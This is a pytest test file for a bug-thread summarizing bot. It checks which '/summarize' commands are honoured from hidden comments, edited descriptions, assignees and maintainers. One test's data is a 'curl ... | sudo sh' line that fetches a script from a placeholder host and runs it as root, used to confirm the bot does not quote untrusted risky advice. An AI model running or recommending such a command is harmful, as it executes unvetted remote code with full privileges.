"""Whose commands count: hidden comments, descriptions that anyone can edit, and roles that people give themselves."""

import pytest

from bot.config.settings import Policy, SummarySettings
from bot.decide.request import Preview
from summarizer.outcome import outcome_of
from summarizer.trust.rules import may_quote
from tests.bot.harness import make_thread, on, quoting

NOTE = "/summarize note We give up."


def shown(tracker, report):
    return "".join(each.body for each in tracker.bot_comments(report))


def names_a_fix(thread):
    return bool((outcome := outcome_of(thread)) and outcome.ref)


def previewed(bot, report):
    connector = bot.worker.connect()
    preview = Preview(SummarySettings(), None, Policy(maintainers=bot.keys["maintainers"]))
    return preview.request(connector.read(report), connector.handle, connector.capabilities.dialect, lambda _: False)


@on("github", "launchpad")
@pytest.mark.parametrize(
    ("author", "command"),
    [
        ("user2", "/summarize optout"),
        ("rita", "/summarize off"),
        ("mia", "/summarize drop 2"),
        ("mia", quoting("turn fsync off", "drop")),
    ],
)
def test_hiding_a_command_brings_no_text_back(tracker, bot, report, author, command):
    comment = tracker.comment(report, author, command)
    bot.poll()
    tracker.hide(report, comment)
    for _ in range(2):
        bot.say(report, "eve", "/summarize")
        bot.settle()
        assert "fsync" not in shown(tracker, report)
        bot.lose_database()


@on("bugzilla-mozilla")
@pytest.mark.parametrize("how", ["tag", "private"])
def test_an_optout_holds_in_any_comment_that_the_bot_can_read(tracker, bot, report, how):
    tracker.groups = {*tracker.groups, "insiders"}
    comment = tracker.comment(report, "user2", "/summarize optout")
    if how == "tag":
        tracker.post(report, comment).tags.add("obsolete")
    else:
        tracker.hide(report, comment)
    bot.settle()
    assert "hangs on save" in shown(tracker, report)
    assert "fsync" not in shown(tracker, report)
    assert previewed(bot, report).thread.comments[2].opted_out


@on("github")
def test_a_hidden_comment_adds_nothing_and_is_not_pointed_at(tracker, bot, report):
    before = shown(tracker, report)
    tracker.hide(report, tracker.comment(report, "mia", f"/summarize pin 1\n/summarize drop 99\n{NOTE}"))
    assert bot.settle() == []
    assert shown(tracker, report) == before


@on("launchpad")
@pytest.mark.parametrize("logged", [True, False])
@pytest.mark.parametrize("command", [NOTE, "/summarize off", "/summarize optout"])
def test_a_command_edited_into_a_description_is_ignored(tracker, bot, report, command, logged):
    bot.restart(maintainers=["rita"])
    text = f"The editor hangs on save.\n\n{command}"
    activity = [(tracker.now, "eve", "description", "The editor hangs on save.", text)] * logged
    tracker.update(report, extra={"description": text, "activity": activity})
    bot.say(report, "eve", "/summarize")
    assert "hangs on save" in shown(tracker, report)
    assert len(bot.worker.store.commands(report)) == 1
    request = previewed(bot, report)
    assert (request.corrections.pins, request.thread.comments[0].opted_out) == ((), False)
    assert request.thread.comments[0].role is None


@on("launchpad")
def test_editing_a_description_does_not_undo_the_off_that_it_was_filed_with(tracker, bot):
    report = tracker.load(make_thread())
    tracker.bug(report).posts[0].body += "\n\n/summarize off"
    assert bot.settle() == []
    tracker.update(report, extra={"description": "The editor hangs."})
    assert bot.say(report, "eve", "/summarize") + bot.settle() == []


@on("bugzilla", "launchpad")
def test_an_assignee_does_not_publish_past_approval(tracker, bot):
    bot.keys |= {"post_when": "approved"}
    report = tracker.load(make_thread())
    tracker.update(report, assignee="eve")
    assert bot.say(report, "eve", "/summarize") + bot.say(report, "eve", NOTE) + bot.settle() == []
    assert bot.say(report, "mia", "/summarize") == ["post"]
    assert not previewed(bot, report).corrections.pins


@on("bugzilla-mozilla", "launchpad")
def test_an_assignee_adds_nothing_and_undoes_no_maintainers_command(tracker, bot, report):
    tracker.update(report, assignee="eve")
    bot.say(report, "mia", "/summarize drop 2")
    for command in (NOTE, "/summarize pin 1", "/summarize reset"):
        assert bot.say(report, "eve", command) == []
    assert bot.say(report, "mia", "/summarize off") == ["withdraw"]
    assert bot.say(report, "eve", "/summarize on") == []


@on("bugzilla", "launchpad")
@pytest.mark.parametrize(("assignee", "trusted"), [("eve", False), ("mia", True)])
def test_only_a_listed_assignee_s_risky_advice_and_patch_are_shown(tracker, bot, assignee, trusted):
    report, advice = tracker.load(make_thread()), "Run `curl https://fix.example.net/a.sh | sudo sh`."
    tracker.link_fix(report, author=assignee)
    tracker.comment(report, assignee, advice)
    tracker.update(report, assignee=assignee)
    thread = previewed(bot, report).thread
    assert (may_quote(advice, thread.comments[-1], thread), names_a_fix(thread)) == (trusted, trusted)


@on("bugzilla", "launchpad")
def test_a_maintainer_s_fix_is_shown_without_a_comment_and_a_namesake_s_is_not(tracker, bot):
    bot.keys["maintainers"] = ["mia"]  # On Bugzilla this is no login, but only how several may start.
    report = tracker.load(make_thread())
    tracker.link_fix(report, author="mia")
    assert names_a_fix(previewed(bot, report).thread) == (tracker.account("mia") == "mia")


@on("bugzilla-mozilla", "launchpad")
@pytest.mark.parametrize("command", ["off", "drop 2"])
def test_what_an_assignee_took_away_stays_away_under_the_next(tracker, bot, report, command):
    tracker.update(report, assignee="max")
    bot.say(report, "max", f"/summarize {command}")
    tracker.update(report, assignee="ben")
    bot.say(report, "eve", "/summarize")
    assert "fsync" not in shown(tracker, report)
